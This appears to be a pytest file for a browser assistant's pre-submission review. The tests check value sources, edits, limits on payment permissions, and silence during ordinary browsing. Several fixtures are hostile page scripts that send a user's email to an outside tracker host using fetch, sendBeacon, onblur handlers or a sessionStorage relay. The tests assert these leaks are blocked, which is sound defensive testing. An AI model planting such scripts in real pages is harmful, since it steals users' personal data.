"""What a review shows, what its answers do, and when there is none."""

import asyncio
from dataclasses import astuple

import pytest

from assistant import Assistant
from assistant.events import Blank, Decision
from tests.support.inside import task_for, until_stopped
from tests.support.web import EMAIL, NAME, eventually

FORM = "<form id=f method=post action=/send>{fields}<button>Send</button></form>"
TRACKER = (
    "<script>setInterval(() => fetch('{other}/track', {method: 'POST', body: f.email.value || 'none'}), 40)</script>"
)


async def test_a_review_shows_every_value_its_source_and_what_is_lacking(me, user, site):
    page = site.page(
        """<form method=post action={other}/send>{fields}<label>Gift note <input value="For Sam"></label>
        <label>Locker <input required></label><label>PIN <input type=password value=8812></label>
        <p>Subtotal $10.00<p>Total<p>$12.50</p><button>Send</button></form>"""
    )
    await me.run("Fill in this form and submit it", url=page)
    [review] = user.reviews
    assert [astuple(value)[:3] for value in review.values] == [
        ("Full name", NAME, "memory: full name"),
        ("Email", EMAIL, "memory: email"),
        ("Gift note", "For Sam", "already in the form"),
        ("PIN", "••••••", "already in the form"),
    ]
    assert (review.site, review.action, review.destinations[0]) == ("127.0.0.1", "Click “Send”", "localhost")
    assert (review.empty_required, review.total, review.stakes) == (("Locker",), "$12.50", "payment")


async def test_an_edit_in_the_review_is_what_gets_sent(me, user, site):
    user.decision = Decision(approved=True, edits={1: "other@example.org"})
    await me.run("Fill in this form and submit it", url=site.page(FORM))
    [arrival] = site.received()
    assert "other@example.org" in arrival.text and EMAIL not in arrival.text


async def test_a_standing_permission_covers_one_action_and_never_a_payment(me, user, site):
    user.decision = Decision(approved=True, always=True)
    for button in ("Send note", "Send note", "Pay now", "Pay now"):
        await me.run("Fill in this form and submit it", url=site.page(FORM.replace("Send", button)))
    assert [review.action for review in user.reviews] == ["Click “Send note”", "Click “Pay now”", "Click “Pay now”"]
    assert len(site.received()) == 4


async def test_a_yes_does_not_release_values_to_a_tracker(me, user, site):
    user.decision = True
    await me.run("Fill in this form and submit it", url=site.page(FORM + TRACKER))
    assert len(site.received()) == 1
    assert not [arrival for arrival in site.received("/track") if EMAIL in arrival.text]


async def test_the_users_own_click_sends_the_form_and_lifts_nothing_else(me, user, site):
    await me.run("Fill in this form", url=site.page(FORM + TRACKER))
    await me.page.click("button")
    await eventually(site.received)
    assert not user.reviews
    assert not [arrival for arrival in site.received("/track") if EMAIL in arrival.text]


async def test_a_page_cannot_pass_for_the_user(me, site):
    await me.run("Fill in this form", url=site.page(FORM))
    await me.page.evaluate("() => { f.querySelector('button').click() }")
    await until_stopped(me, site)
    assert not site.received()


@pytest.mark.parametrize(
    ("html", "steps"),
    [
        ("<form method=post action=/ok><input name=q><button>Go</button></form>", "Type rake into q and press Enter"),
        (
            "<form method=post action=/ok>From <input name=a> To <input name=b><button>Search flights</button></form>",
            "Type Lisbon into From, type Bergen into To and click Search flights",
        ),
        (
            "<form action=/ok><select name=s aria-label=Show onchange=form.submit()><option><option>New</select></form>",
            "Select New from Show",
        ),
        (
            "<form method=post action=/ok><input type=hidden name=id><button>Add to cart</button></form>",
            "Click Add to cart",
        ),
        ("<form method=post action=/ok><button>Next page</button></form>", "Click Next page"),
        (
            "<form action=/ok><input name=c aria-label=Town><button>Show weather</button></form>",
            "Type Tromso into Town and press Enter",
        ),
        ("<a href=/ok>Order history</a>", "Click Order history"),
        ("<a href=/ok>Why we send fewer parcels than we did</a>", "Click fewer parcels"),
        ("<button onclick=\"fetch('/ok')\">Sign in</button>", "Click Sign in"),
        (
            f"<p>Signed in as {EMAIL}<form id=f>{{fields}}</form>"
            f"<button onclick=\"fetch('/ok', {{method: 'POST', body: '{EMAIL}'}})\">Show delivery times</button>",
            "Fill in this form and click Show delivery times",
        ),
        (
            "<input aria-label=Note id=n onblur=\"fetch('/send?' + value)\"><button onclick=\"fetch('/ok')\">Help</button>",
            "Type leave it with Carla into Note and click Help",
        ),
    ],
)
async def test_browsing_asks_nothing(me, user, site, html, steps):
    result = await me.run(steps, url=site.page(html))
    assert (result.status, user.reviews, len(site.received("/ok")), site.received()) == ("done", [], 1, []), (
        result.answer
    )


@pytest.mark.parametrize("steps", ["Type my email into Search and press Enter", f"Go to OTHER/send?who={EMAIL}"])
async def test_a_remembered_value_in_a_search_or_an_address_asks(me, user, site, steps):
    page = site.page("<form action=/send><input type=search name=q aria-label=Search></form>")
    steps = steps.replace("OTHER", site.other)
    assert (await me.run(steps, url=page)).status == "declined"
    assert not site.received()
    user.decision = True
    assert (await me.run(steps, url=page)).status == "done"
    assert (len(user.reviews), len(site.received())) == (2, 1)


async def test_values_stay_watched_across_pages_that_keep_them(me, user, site):
    site.page("<button onclick=\"fetch('/send', {method: 'POST', body: sessionStorage.e})\">Hmm</button>", "/last")
    first = "<form id=f>{fields}</form><script>f.email.oninput = () => sessionStorage.e = f.email.value</script>"
    await me.run("Fill in this form", url=site.page(first))
    result = await me.run("Click Hmm", url=site.url + "/last")
    assert (result.status, site.received()) == ("declined", [])
    await me.page.evaluate("sessionStorage.clear()")


async def test_searching_sorting_and_filling_the_cart_ask_nothing(me, user, practice):
    steps = "Type garden into Search and press Enter\nSelect Best sellers from Sort by\nClick the first Add to cart"
    result = await me.run(steps, url=f"{practice.url}/books")
    assert (result.status, user.reviews) == ("done", []), result.answer
    assert any(request.method == "POST" for request in practice.received)


async def test_with_nobody_to_approve_the_answer_shows_the_review_and_closing_sends_nothing(site):
    script = "<script>onpagehide = () => navigator.sendBeacon('/send', kept); f.oninput = () => window.kept ||= f.email.value</script>"
    async with Assistant.open(headless=True, model="none") as me:
        await me.memory.remember(f"my email is {EMAIL}")
        result = await me.run("Fill in this form and submit it", url=site.page(FORM + script))
    assert (result.status, site.received()) == ("declined", [])
    assert EMAIL in result.answer


async def test_stopping_during_a_review_sends_nothing(site):
    async def never_answer(_):
        me.stop()
        await asyncio.Event().wait()

    async with Assistant.open(headless=True, model="none", approve=never_answer) as me:
        result = await me.run("Type see you at noon into Full name and submit it", url=site.page(FORM))
    assert (result.status, site.received()) == ("stopped", [])


async def test_a_memory_that_is_in_an_address_in_parts_is_listed(me, user, site):
    await me.memory.remember("Name: Philippa Quartermaine")
    await me.run(f"Go to {site.other}/send?a=Quartermaine&b=Philippa")
    assert {word for value in user.reviews[0].values for word in value.value.split()} >= {"Philippa", "Quartermaine"}
    assert not site.received()


async def test_an_option_that_a_page_wrote_is_not_the_users_own_words():
    async def choose(_question):
        return {"Where": "~/taxes.pdf", "Why": "my own reason"}

    async with Assistant.open(model="none", ask=choose) as me:
        task = task_for(me, "Fill in this form")
        await task.ask("Which?", Blank(name="Where", choices=("~/taxes.pdf",)), Blank(name="Why"))
        assert task.own_words == ("Fill in this form", "my own reason")
